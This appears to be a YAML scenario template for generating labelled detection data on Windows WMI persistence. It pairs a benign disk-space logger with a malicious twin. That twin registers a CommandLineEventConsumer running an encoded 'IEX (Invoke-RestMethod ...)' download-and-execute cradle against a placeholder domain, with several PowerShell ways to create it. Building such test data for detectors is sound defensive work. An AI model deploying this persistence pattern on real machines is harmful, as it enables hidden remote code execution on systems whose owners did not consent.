# A WMI subscription holds an encoded loader, which has not run yet. In the twin it notes low disk space.
platform: windows
stage: attack
purpose:
  - Set up the WMI consumer that notes low disk space
sources: [powershell]
values:
  url: https://<domain1>/<word1>
  malicious:
    payload: IEX (Invoke-RestMethod '<url>')
    named: [{type: domain, value: <domain1>, derived_from: <payload|utf16base64>}]
  benign:
    payload: Get-PSDrive C | Export-Csv C:\ProgramData\Fleet\disk.csv
    named: []
  consumer: "@{Name='<word2>'; CommandLineTemplate='powershell -enc <payload|utf16base64>'}"
procedures:
  - script: Set-WmiInstance -Namespace root\subscription -Class CommandLineEventConsumer -Arguments <consumer>
  - script: New-CimInstance -Namespace root/subscription -ClassName CommandLineEventConsumer -Property <consumer>
  - script: $a = <consumer>; swmi -Namespace root\subscription CommandLineEventConsumer -Arguments $a
steps:
  - run: {image: <powershell>, args: -NoProfile -Command -, script: <script>, state: exited}
iocs: <named>
allowed: [{type: url, value: <url>, derived_from: <payload|utf16base64>}, {type: service, value: <word2>}]
techniques: [T1546.003]
allowed_techniques: [T1047]
